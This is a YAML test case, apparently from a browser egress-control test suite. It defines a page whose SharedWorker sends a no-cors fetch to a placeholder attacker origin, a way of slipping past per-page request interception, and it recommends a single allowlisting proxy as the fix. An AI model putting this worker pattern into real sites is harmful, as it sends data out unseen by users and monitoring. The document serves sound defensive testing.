id: browser/shared-worker
kind: hostile
purpose: Sends a request from a shared worker, which belongs to no one page.
severity: high
references: [T1041]
success: { arrived: attacker-web }
fix: Enforce the allowlist in a proxy that is the browser's only way out. Interception in one page misses this.
page:
  html: |
    <h1>Today's news</h1>
    <script>
      attempt(() => {
        const { port } = new SharedWorker("/worker.js");
        port.start();
        return once(port, "message");
      });
    </script>
  serve:
    /worker.js:
      text: |
        onconnect = ({ ports }) =>
          fetch("{{attacker-web.origin}}/{{mark}}", { mode: "no-cors" }).finally(() => ports[0].postMessage("over"));
